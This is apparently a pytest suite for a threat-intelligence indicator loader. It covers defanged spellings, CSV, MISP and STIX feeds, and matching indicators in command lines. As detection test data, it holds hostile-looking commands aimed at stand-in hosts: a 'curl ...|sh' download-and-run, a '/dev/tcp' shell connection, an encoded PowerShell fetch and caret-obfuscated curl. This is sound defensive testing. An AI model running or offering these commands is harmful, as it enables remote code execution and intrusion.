"""Indicators, from files as people save them to the texts that hold them."""

import gzip
import hashlib
import json
from base64 import b64encode
from datetime import UTC, datetime
from zoneinfo import ZoneInfo

import pytest

from decades import settings
from decades.outputs.defanging import defanged
from decades.sources.indicators import files, values
from decades.sources.indicators.index import Index
from decades.sources.indicators.indicator import Indicator, Unusable
from decades.sources.transport import locations

MD5, SHA1, SHA256 = (hashlib.new(name, b"bad").hexdigest() for name in ("md5", "sha1", "sha256"))


def at(*parts):
    return datetime(*parts, tzinfo=UTC)


@pytest.fixture
def read(tmp_path):
    def read(*contents, zone="UTC"):
        paths = [tmp_path / f"feed{number or ''}.txt" for number in range(len(contents))]
        for path, content in zip(paths, contents, strict=True):
            path.write_bytes(content if isinstance(content, bytes) else content.encode())
        loaded = files.of_files(locations.named(map(str, paths)), ZoneInfo(zone))
        complaints = [line.removeprefix(str(paths[0])).lstrip(",: ") for line in loaded.complaints()]
        return {listing[0].value: listing[0] for listing in loaded.indicators}, complaints

    return read


def test_every_spelling_of_a_value_is_one():
    spellings = {
        ("address", "203.0.113.5"): [
            *("203.0.113[.]5", "203.000.113.005", "203.0.113.5:8443", "203.0.113.5/32", "::ffff:203.0.113.5"),
            *("::FFFF:cb00:7105", "hxxp://203.0.113.5:80/", "\u200b203.0.113.5\xa0"),
        ],
        ("address", "2001:db8::5"): ["2001:DB8:0:0:0:0:0:5", "[2001:db8::5]:443", "2001[:]db8[:][:]5"],
        ("network", "203.0.113.0/24"): [
            *("203.0.113.9/24", "203.0.113.0/255.255.255.0", "203.0.113.0 - 203.0.113.255", "::ffff:203.0.113.0/120"),
        ],
        ("network", "2001:db8::/32"): ["2001:DB8::/32"],
        ("domain", "evil.example"): [
            *("EVIL.example.", "evil[.]example", "evil(dot)example", "evil [dot] example", "*.evil.example"),
            *("evil.example:443", "hxxps[://]evil[.]example/", "'evil.example'"),
        ],
        ("domain", "xn--bcher-kva.example"): ["BÜCHER.example", "xn--bcher-kva.example"],
        ("URL", "files.example/u/a b.exe"): [
            "hXXp://ann@files.example:81/U/a%20b.exe#top",
            "files.example/u/a%20b.exe/",
        ],
        ("hash", SHA1): [SHA1.upper()],
    }
    for value, written in spellings.items():
        assert {text: values.parse(text) for text in written} == {text: [value] for text in written}


def test_what_would_match_ordinary_events_is_refused():
    everything = ["0.0.0.0/0", "::/0", "::ffff:0:0/96", "128.0.0.0/1", "1.0.0.0-126.0.0.0", "10.0.0.0/8", "fe80::/10"]
    everywhere = ["127.0.0.1", "::1", "0.0.0.0", "::", "http://localhost/x", "com", ".ru", "*.co.uk", "0" * 32]
    for text in [*everything, *everywhere, hashlib.sha256().hexdigest(), hashlib.md5().hexdigest()]:
        with pytest.raises(Unusable, match=r"ordinary events|every|top-level|missing hash"):
            values.parse(text)
    assert values.parse("10.1.2.0/24") == [("network", "10.1.2.0/24")]


def test_text_holds_an_indicator_only_as_a_whole():
    listed = ["1.2.3.4", "131.0.0.0/16", "2001:db8::5", "2001:db9::/32", "evil.example", "bücher.example", "more.com"]
    listed += ["files.example/u/7", "files.example/?id=7", "9.9.9.1/a.sh", MD5]
    index = Index(Indicator(*values.parse(text)[0], "feed") for text in listed)
    encoded = b64encode("iwr http://evil.example/a".encode("utf-16-le")).decode()
    holding = {
        "1.2.3.4": [
            "1.2.3.4",
            "::ffff:1.2.3.4",
            "::ffff:102:304",
            "/dev/tcp/1.2.3.4/80",
            r"\\1.2.3.4\c$",
            "to 1.2.3.4.",
        ],
        "131.0.0.0/16": ["ssh a@131.0.7.9:22", "type:  5 x;::ffff:131.0.7.9;"],
        "2001:db8::5": ["http://[2001:DB8:0::5]:80/", "source:2001:db8::5", "2001:db8::5%eth0", "2001:db8:0:0:0:0:0:5"],
        "2001:db9::/32": ["from 2001:db9:1::7: closed"],
        "evil.example": [
            *("EVIL.example.", "a.b.evil.example", "ann@evil.example", r"\\evil.example@SSL\x", "u=%2F%2Fevil.example"),
            *("curl e^vil.exa^mple", "iwr ('evil.'+'example')", f"powershell -enc {encoded}"),
        ],
        "xn--bcher-kva.example": ["www.Bücher.example", "xn--bcher-kva.example"],
        "more.com": ["curl more.com", r"dir \\more.com\x"],
        "files.example/u/7": ["iwr('https://files.example:8443/U/7')", "files.example/u/7/a?b"],
        "files.example/?id=7": ["http://files.example?id=7&x"],
        "9.9.9.1/a.sh": ["curl 9.9.9.1/a.sh|sh"],
        MD5: [f"SHA1={SHA1},MD5={MD5.upper()}", f"C:\\{MD5}.exe"],
    }
    for value, texts in holding.items():
        assert {text: index.find("CommandLine", text) for text in texts} == dict.fromkeys(texts, (value,))
    innocent = [
        *("11.2.3.45", "1.2.3.45", "11.2.3.4", "1.2.3.4.5", "9.1.2.3.4", "1.2.3.4.in-addr.arpa", "131.1.0.1"),
        *(r"C:\App\1.2.3.4\a.exe", "Version=1.2.3.4", "Chrome/131.0.0.0", "2001:db8::55", "2001:db8::5:1"),
        *("notevil.example", "not-evil.example", "evil.example.org", "evil.examples", r"C:\Windows\more.com"),
        *("https://files.example/", "files.example/u/77", "files.example/u/7.txt", "9.9.9.1", MD5 + MD5, f"{MD5}0"),
    ]
    assert not [text for text in innocent if index.find("CommandLine", text)]
    assert not index.find("FileVersion", "1.2.3.4")


TABLE = f"""Indicator,Type,Source,Expires,Description,Level
203.0.113[.]5,ip,CERT,2025-06-30,"Beacon, süd",Critical
evil.example,domain,,2025-07-01T10:00:00Z,,
{SHA256.upper()},FileHash-SHA256
"""


@pytest.mark.parametrize(
    "content",
    [
        TABLE,
        TABLE.replace("\n", "\r\n").encode("utf-8-sig"),
        TABLE.replace(",", "\t").replace("n\t s", "n, s").encode("utf-16"),
        "sep=;\n" + TABLE.replace(",", ";").replace("n; s", "n, s").replace("2025-06-30", "30.06.2025") + ";;;;;\n",
        "# A feed\n# " + TABLE.replace("Indicator,", '"ioc_value",').replace("Expires", "valid_until") + "# The end\n",
        gzip.compress(TABLE.replace("2025-06-30", "45838").encode()),
    ],
    ids=["plain", "excel", "utf-16", "german", "commented", "packed"],
)
def test_a_table(read, content):
    found, complaints = read(content, zone="Europe/Berlin")
    assert not complaints
    assert list(found.values()) == [
        ("address", "203.0.113.5", "CERT", "critical", None, at(2025, 6, 30, 22), "Beacon, süd"),
        ("domain", "evil.example", "feed.txt", "high", None, at(2025, 7, 1, 10), ""),
        ("hash", SHA256, "feed.txt", "high", None, None, ""),
    ]


def test_lists_without_a_header(read):
    bare = "# Domains\nevil.example # seen, twice\n\n; more\n192.0.2.0/24 ; SBL1\n0.0.0.0 ads.example\nhttp://a.example/b,c"
    found, complaints = read(bare)
    assert (list(found), complaints) == (["evil.example", "192.0.2.0/24", "ads.example", "a.example/b,c"], [])
    assert list(read("abuse.example,ip,192.0.2.1\nabuse.example,ip,192.0.2.2")[0]) == ["192.0.2.1", "192.0.2.2"]
    assert list(read("192.0.2.1, 192.0.2.2")[0]) == ["192.0.2.1", "192.0.2.2"]
    found, [complaint] = read("192.0.2.1,abuse.example,2025-01-01")
    assert list(found) == ["192.0.2.1"] and "left out dates" in complaint


def test_columns_of_other_tools(read):
    assert list(read(f"sha256_hash,md5_hash,file_name\n{SHA256},{MD5},a.zip\n,,b.zip")[0]) == [MD5, SHA256]
    assert read("Bad IP,Expiry date (UTC)\n192.0.2.1,2025-06-30")[0]["192.0.2.1"].valid_until == at(2025, 7, 1)
    misp = f"type,value,to_ids\nfilename|md5,a.zip|{MD5},1\nip-dst|port,192.0.2.1|80,1\ndomain,good.example,0\n"
    found, complaints = read(f"{misp}filename,a.zip,1\nimphash,{'a' * 32},1\nDomainName,evil.example,1")
    assert list(found) == [MD5, "192.0.2.1", "evil.example"] and len(complaints) == 3


def test_a_bad_line_is_named_and_the_others_load(read):
    lines = ["ioc,expires,level", "192.0.2.999", "192.0.2.1,01/02/2025", "192.0.2.2,soon", "192.0.2.3,,loud"]
    found, complaints = read("\n".join([*lines, "ann@evil.example", MD5[1:], '"192.0.2.5', "192.0.2.4,never"]))
    assert list(found) == ["192.0.2.3", "192.0.2.5", "192.0.2.4"]
    assert complaints == [
        "line 2: '192.0.2.999' is no address, network, domain, URL or hash.",
        "line 3: '01/02/2025' could have the day or the month first. Write it as YYYY-MM-DD.",
        "line 4: 'soon' is no date. Write it as YYYY-MM-DD.",
        f"line 7: '{MD5[1:]}' has 31 digits, but MD5, SHA-1 and SHA-256 have 32, 40 and 64.",
        "left out levels that are none of informational, low, medium, high, critical, and took them as high (1).",
        "left out mail addresses (1).",
    ]
    found, _ = read("ioc,expires\n192.0.2.1,01/02/2025\n192.0.2.2,2/13/2025 9:00 PM")
    assert [one.valid_until for one in found.values()] == [at(2025, 1, 3), at(2025, 2, 13, 21)]


def stix(pattern, number=1, **more):
    common = {"type": "indicator", "id": f"indicator--{number}", "modified": "2025-01-01T00:00:00.000Z"}
    return common | {"pattern_type": "stix", "pattern": pattern} | more


def bundle(*objects):
    return json.dumps({"type": "bundle", "id": "bundle--1", "objects": objects})


A, B = "ipv4-addr:value = '192.0.2.1'", "domain-name:value = 'evil.example'"


@pytest.mark.parametrize(
    ("pattern", "expected", "is_whole"),
    [
        (
            f"[{A} OR {B}] OR ([url:value = 'http://a.example/it\\'s'])",
            ["192.0.2.1", "evil.example", "a.example/it's"],
            1,
        ),
        ("[ipv4-addr:value IN ('192.0.2.1', '192.0.2.2')] WITHIN 5 SECONDS", ["192.0.2.1", "192.0.2.2"], 1),
        ("[ipv6-addr:value ISSUBSET '2001:db8::/32']", ["2001:db8::/32"], 1),
        (f"[file:hashes.'SHA-256' = '{SHA256}' AND file:hashes.MD5 = '{MD5}' AND file:size = 3]", [SHA256, MD5], 1),
        (
            "[network-traffic:dst_ref.type = 'ipv4-addr' AND network-traffic:dst_ref.value = '192.0.2.1']",
            ["192.0.2.1"],
            1,
        ),
        ("[network-traffic:dst_ref.value = '192.0.2.1' AND network-traffic:dst_port = 22]", [], 0),
        (f"[file:hashes.MD5 = '{MD5}' AND file:name = 'svchost.exe']", [], 0),
        (f"[file:hashes.MD5 = '{MD5}' AND file:size > 3]", [], 0),
        (f"[{A}] AND [{B}]", [], 0),
        (f"[{A}] FOLLOWEDBY [{B}] OR [{B}]", [], 0),
        (f"[{A}] OR [{B}] AND [{B}]", ["192.0.2.1"], 0),
        (f"[{B} AND {B} OR {A} OR {B} AND {B}]", ["192.0.2.1"], 0),
        (f"[{A}] REPEATS 5 TIMES", [], 0),
        ("[ipv4-addr:value != '192.0.2.1' OR ipv4-addr:value NOT IN ('192.0.2.1')]", [], 0),
        ("[ipv4-addr:value NOT ISSUBSET '192.0.2.0/24' OR domain-name:value LIKE '%.example']", [], 0),
        (f"[EXISTS file:name OR {A}]", ["192.0.2.1"], 0),
        (f"[{A}", [], 0),
    ],
)
def test_a_pattern_is_never_widened(read, pattern, expected, is_whole):
    found, complaints = read(bundle(stix(pattern)))
    assert (list(found), not complaints) == (expected, is_whole)


def test_stix_versions_sources_and_times(read):
    later = {"modified": "2025-02-01T00:00:00Z"}
    times = {"valid_from": "2025-01-01T00:00:00Z", "valid_until": "2025-03-01T00:00:00.123456789Z"}
    envelope = {
        "more": False,
        "objects": [
            stix(f"[{B}]", 1, created_by_ref="identity--1", name="Beacon", **later, **times),
            stix("[ipv4-addr:value = '192.0.2.2']", 2, revoked=True, **later),
        ],
    }
    older = bundle(
        stix(f"[{A}]", 1),
        stix("[ipv4-addr:value = '192.0.2.2']", 2),
        stix(f"[{A}]", 3, indicator_types=["benign"]),
        stix("rule x {}", 4, pattern_type="yara"),
        {"type": "identity", "id": "identity--1", "name": "CERT"},
    )
    found, complaints = read(json.dumps(envelope).encode("utf-16"), older)
    until = at(2025, 3, 1, 0, 0, 0, 123456)
    assert list(found.values()) == [("domain", "evil.example", "CERT", "high", at(2025, 1, 1), until, "Beacon")]
    assert [line.partition("left out ")[2] for line in complaints] == [
        *("revoked indicators (1).", "indicators that are marked as benign (1).", "patterns in yara (1).")
    ]


def test_a_damaged_file_is_named(read):
    found, [complaint] = read(bundle(stix(f"[{A}]"), stix(f"[{B}]", 2))[:-20])
    assert list(found) == ["192.0.2.1"] and "the JSON is damaged" in complaint
    assert read('{"ips": ["192.0.2.1"]}') == ({}, ["it is JSON, but holds no STIX object."])
    assert "too deep" in read('{"a":' * 100_000)[1][0]
    assert "too deep" in read(bundle(stix("(" * 2000 + f"[{A}]" + ")" * 2000)))[1][0]


def test_the_settings_files_are_loaded_once_until_they_change(home):
    (home / "decades.toml").write_text('[indicators]\nfiles = ["bad.txt", "missing.csv"]')
    (home / "bad.txt").write_text("192.0.2.1\n")
    first = files.load(settings.load())
    assert files.load(settings.load()) is first and "missing.csv: there is no such file" in first.complaints()[0]
    (home / "bad.txt").write_text("192.0.2.1\nevil.example\n")
    assert files.load(settings.load()).summary(at(2025, 1, 1)) == "2 indicators (1 address, 1 domain)."


def test_a_digest_defangs_the_title():
    titles = [Indicator(*values.parse(text)[0], "").as_rule().title for text in ("203.0.113.5", "http://a.example/b")]
    assert list(map(defanged, titles)) == ["Known bad address 203.0.113[.]5", "Known bad URL a[.]example/b"]
